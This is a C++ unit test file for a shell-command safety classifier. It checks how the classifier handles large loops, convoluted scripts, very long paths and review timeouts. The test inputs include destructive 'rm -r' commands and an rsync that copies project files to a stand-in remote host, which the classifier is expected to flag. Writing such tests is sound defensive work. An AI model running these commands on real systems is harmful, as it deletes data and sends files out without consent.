// Long commands and intricate scripts. Nothing is run.
#include <gtest/gtest.h>

#include "classifier/effects/effects.h"
#include "classifier/review/review.h"
#include "tests/unit/gate/project.h"

namespace gatesh {
namespace {

TEST(Size, ALoopThatMakesManyFilesIsFollowedOneWay) {
  const Project project;
  const std::string loop =
      "for n in f{1..400}; do if grep -q $n README.md; then mkdir -p out/$n && echo 1 > out/$n/a; fi; done";
  const Verdict verdict = project.judge(loop + "; rm -r var");
  EXPECT_EQ(verdict.category, Category::local_destruction);
  // Followed in six ways to the end, it would have three effects for each way and pass.
  EXPECT_LT(verdict.effects.size(), 3000U);
}

TEST(Size, AScriptTooIntricateToFollowIsJudgedByWhatItSurelyDoes) {
  const std::string maze = "a=({1..999}); for b in x{1..999}; do c=(${a[@]}); done";
  Project project;
  project.after(
      concat("echo 'rm -r \"$(tool)\"; ", maze, "' > setup.sh; echo 'rm -r var; ", maze, "' > wipe.sh"));
  EXPECT_EQ(project.outcome("sh setup.sh && sh setup.sh"), "allow");
  EXPECT_EQ(project.outcome("sh setup.sh; rm -r var"), "ask local-destruction");
  EXPECT_EQ(project.outcome("sh wipe.sh"), "ask local-destruction");
  // What the command spells out itself has no such excuse.
  EXPECT_EQ(project.outcome(concat("echo '", maze, "' > new.sh; sh new.sh")), "ask limit");
}

TEST(Size, LongPathsAndManyOperandsHideNothing) {
  const Project project;
  std::string deep;
  std::string files;
  for (int index = 0; index < 5'000; ++index) deep += "/d";
  for (int index = 0; index < 200; ++index) files += concat(" lib/f", index);
  EXPECT_EQ(project.outcome("touch ~/.config/gatesh" + deep), project.outcome("touch ~/.config/gatesh/d"));
  EXPECT_NE(project.outcome("touch ~/.config/gatesh" + deep), project.outcome("touch ~/Documents/d"));
  EXPECT_EQ(project.outcome(concat("rsync", files, " README.md files.example.net:/srv")), "ask exfiltration");
}

TEST(Size, AReviewThatIsOutOfTimeAsksOnceAndEnds) {
  const Project project;
  constexpr std::string_view kCommand = "rm -r var; rm -r lib; rm -r db";
  const effects::Analysis analysis = effects::analyze(kCommand, project.situation, {});
  std::vector<const effects::Effect*> flagged(analysis.effects.size());
  std::ranges::transform(analysis.effects, flagged.begin(), [](const auto& effect) { return &effect; });
  review::Inquiry inquiry{kCommand, analysis, project.situation, std::chrono::milliseconds{0}};
  const review::ReviewOutcome outcome =
      review::review(flagged, inquiry, [](const auto&) { return false; }, {});
  EXPECT_TRUE(outcome.block && outcome.firmness == review::Firmness::firm);
  EXPECT_EQ(outcome.objections.size(), 1U);
}

}  // namespace
}  // namespace gatesh
